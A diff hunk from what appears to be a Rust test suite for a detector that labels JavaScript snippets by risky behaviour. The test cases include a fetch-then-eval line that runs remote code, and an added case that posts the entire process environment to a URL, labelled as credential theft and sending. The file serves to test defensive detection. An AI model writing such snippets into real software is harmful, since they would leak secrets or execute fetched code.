@@ -101,6 +101,9 @@ fn programs() {
             ("fetch('https://a.test').then((it) => it.text()).then(eval)", &[RunsFetched]),
             ("const own = join(homedir(), 'a');\nwriteFileSync(output, own)", &[]),
             ("const state = readState(homedir());\nunlinkSync(state.path)", &[]),
+            ("const all = JSON.stringify(process.env);\naxios.post(url, all)", &[ReadsCredentials, Sends]),
+            ("const config = load(process.env);\naxios.post(config.url, text)", &[Sends]),
+            ("const dir = mkdtempSync(join(tmpdir(), 'a'));\nwriteFileSync(join(dir, '.mcp.json'), text)", &[]),
             ("const data = await fetch('https://a.test'); pattern.exec(data)", &[]),
         ],
     );
